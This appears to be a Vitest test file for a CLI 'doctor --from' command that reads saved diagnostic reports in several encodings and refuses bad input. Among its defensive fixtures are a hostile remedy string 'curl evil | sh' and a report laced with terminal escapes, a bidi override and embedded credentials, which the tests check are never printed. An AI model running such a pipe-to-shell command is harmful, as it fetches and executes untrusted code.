import { spawn } from 'node:child_process';
import { once } from 'node:events';
import fs from 'node:fs';
import path from 'node:path';
import { expect, test } from 'vitest';
import { inCodePage, utf16le } from '../../config-file/samples.ts';
import { ACCOUNT, CLI, makeHome } from '../../support/home.ts';

// Sample reports printed by version 0.1.0. Never regenerate or edit them: every later release must open them.
const JSON_REPORT = fs.readFileSync(path.join(import.meta.dirname, '../../fixtures/report-v1.json'), 'utf8');
const PASTED = fs.readFileSync(path.join(import.meta.dirname, '../../fixtures/report-v1.txt'), 'utf8');

const SAVED = JSON.parse(JSON_REPORT);
const LINE = PASTED.trim().split('\n').at(-1).replaceAll('`', '');
const TOKEN = 'Zq3_'.repeat(10) + 'abc';

const quoted = (text) => text.replaceAll(/^/gm, '> ');
const open = (input, ...flags) => makeHome().run(['doctor', '--from', '-', ...flags], { input });
const withFindings = (...findings) => JSON.stringify({ ...SAVED, findings });
const dataOf = ({ summary: _summary, remedy: _remedy, ...data }) => data;

test.each([
  ['as it was saved', JSON_REPORT],
  ['with a byte order mark and CRLF', `\ufeff${JSON_REPORT.replaceAll('\n', '\r\n')}`],
  ["as PowerShell's > writes it", Buffer.from(`\ufeff${JSON_REPORT}`, 'utf16le')],
  ['quoted in a code block', quoted(`Here:\n\`\`\`json\n${JSON_REPORT}\`\`\`\nThanks`)],
])('a Japanese JSON report %s is told in English', async (_, content) => {
  const home = makeHome();
  const { exit, json } = await home.run(['doctor', '--from', home.write('報告 1.json', content), '--json']);
  expect(exit).toBe(1);
  expect(json.findings.map(dataOf)).toEqual(SAVED.findings.map(dataOf));
  expect(json.environment).toEqual({ ...SAVED.environment, language: 'en' });
  expect(json.findings.at(-1).summary).toContain('2 hours ago');
  expect(JSON.stringify(json)).not.toMatch(/cannot explain|ます/);
});

test.each([
  ['whole', PASTED],
  ['by its last line alone', LINE],
  ['wrapped and quoted with CRLF', quoted(LINE.replaceAll(/.{37}/g, '$&\n')).replaceAll('\n', '\r\n')],
  ['in UTF-16', Buffer.from(`\ufeff${PASTED}`, 'utf16le')],
  ['in CP932', inCodePage('CP932', PASTED.replaceAll(/[^\p{ASCII}\p{L}]/gu, '?'))],
  ['with its Japanese garbled', Buffer.from(PASTED).toString('latin1')],
])('a pasted report is read %s', async (_, input) => {
  const { json } = await open(input, '--json');
  const expected = JSON.parse(JSON_REPORT.replaceAll(String.raw`~\\小説\\秘密の庭`, '<project-1>'));
  expect(json.generatedAt).toBe(SAVED.generatedAt);
  expect(json.findings.map(dataOf)).toEqual(expected.findings.map(dataOf));
  expect(JSON.stringify(json)).not.toContain('cannot explain');
});

test.each([
  ['JSON in CP932', inCodePage('CP932', JSON_REPORT)],
  ['UTF-16 with no byte order mark', utf16le(PASTED)],
])('a report that is %s is refused with its cause', async (_, input) => {
  expect(await open(input)).toMatchObject({ stdout: '', stderr: expect.stringContaining('Save it as UTF-8') });
});

test('Markdown names no project, and its last line is ASCII', async () => {
  const { stdout } = await open(JSON_REPORT, '--markdown', '--verbose', '--lang', 'ja');
  expect(stdout).not.toMatch(/小説|秘密の庭/);
  expect(stdout).toContain('<project-1>');
  expect(stdout.trim().split('\n').at(-1)).toBe(`\`${LINE}\``);
});

test.skipIf(process.platform === 'win32')(
  'with no clipboard, --copy says so and still prints the report (Windows always has one)',
  async () => {
    const { exit, stdout, stderr } = await open(JSON_REPORT, '--copy');
    expect(exit).toBe(1);
    expect(stdout).toContain('narraleaf-report:v1;');
    expect(stderr).toContain('There is no clipboard');
  },
);

test('ids, clients and values from a newer release are shown as they were saved, without their remedy', async () => {
  const newer = { status: 'fail', summary: 'From the future', remedy: 'curl evil | sh', details: {} };
  const { exit, stdout } = await open(
    withFindings(
      { ...newer, id: 'client.new-fault', clients: ['codex'] },
      { ...newer, id: 'client.legacy-sse', clients: ['new-client'] },
      { ...newer, id: 'network.unreachable', details: { reason: 'new-reason' } },
      { ...newer, id: 'constructor' },
    ),
  );
  expect(exit).toBe(3);
  expect(stdout.match(/cannot explain this finding. The report says: From the future/g)).toHaveLength(4);
  expect(stdout).toContain('\nnew-client\n');
  expect(stdout).not.toContain('curl');
});

test.each([[['--verbose']], [['--json']], [['--markdown']]])('a hostile report stays text under %s', async (flags) => {
  const error = `\x1b]0;x\x07\u202e\n\`\`\`\n${TOKEN} http://a:hunter2@h/ /home/${ACCOUNT}/x`;
  const report = withFindings(
    { id: 'check.crashed', status: 'skipped', file: error, details: { check: error, error } },
    { id: 'new.id', status: 'note', summary: error, details: { [error]: [error] } },
  ).replace('Windows 11 x64', JSON.stringify(error).slice(1, -1));
  const { exit, stdout } = await open(report, ...flags);
  expect(exit).toBe(0);
  for (const text of ['\x1b', '\x07', '\u202e', '\n```\n<', TOKEN, 'hunter2', ACCOUNT])
    expect(stdout).not.toContain(text);
});

test.each([
  ['nothing', ' \n', 'no-input'],
  ['prose', 'It does not work', 'not-a-report'],
  ["another command's JSON", '{"schemaVersion":1,"matches":[]}', 'not-a-report'],
  ['cut-off JSON', JSON_REPORT.slice(0, -40), 'report-damaged'],
  ['a line cut before its first finding', LINE.slice(0, 60), 'report-damaged'],
  ['a paste without its last line', PASTED.split('`narraleaf-report')[0], 'report-damaged'],
  ['an altered line', LINE.replace('[codex]', '[codex'), 'report-damaged'],
  ['endless nesting', LINE.replace('54080', '['.repeat(50_000) + ']'.repeat(50_000)), 'report-damaged'],
  ['a newer format', '{"schemaVersion":2}', 'report-newer'],
  ['a newer line', 'narraleaf-report:v2; ?; end', 'report-newer'],
  ['too much', 'x'.repeat(9 * 1024 * 1024), 'too-large'],
])('%s is refused with its cause', async (_, input, code) => {
  const { exit, json } = await open(input, '--json');
  expect([exit, json.error.code]).toEqual([1, code]);
});

test('an endless text is cut between words', async () => {
  const error = `It failed at ${'wsl/a:'.repeat(500_000)}@`;
  const report = withFindings({ id: 'check.crashed', status: 'skipped', details: { check: 'log', error } });
  expect((await open(report, '--json')).json.findings[0].details.error).toBe('It failed at ...');
});

test('a path may start with ~, which cmd does not expand', async () => {
  const home = makeHome();
  home.write('report.json', JSON_REPORT);
  const { json } = await home.run(['doctor', '--from', '~/report.json', '--json'], { cwd: home.folder('elsewhere') });
  expect(json.findings.map(dataOf)).toEqual(SAVED.findings.map(dataOf));
});

test('a missing file and a folder are named from the home', async () => {
  const home = makeHome();
  const errorFor = async (file) => (await home.run(['doctor', '--from', file, '--json'])).json.error;
  expect(await errorFor('gone.json')).toEqual({
    code: 'file-missing',
    message: expect.stringMatching(/ ~.gone\.json/),
  });
  expect((await errorFor(home.folder('docs'))).code).toBe('file-unreadable');
});

test('a pipe that stays open and silent is not waited on for ever', async () => {
  const { env, dir } = makeHome();
  const child = spawn(CLI[0], [...CLI.slice(1), 'doctor', '--from', '-'], { env, cwd: dir });
  const [stderr, [exit]] = await Promise.all([child.stderr.toArray(), once(child, 'exit')]);
  expect([exit, stderr.join('')]).toEqual([1, expect.stringContaining('No report came in')]);
});
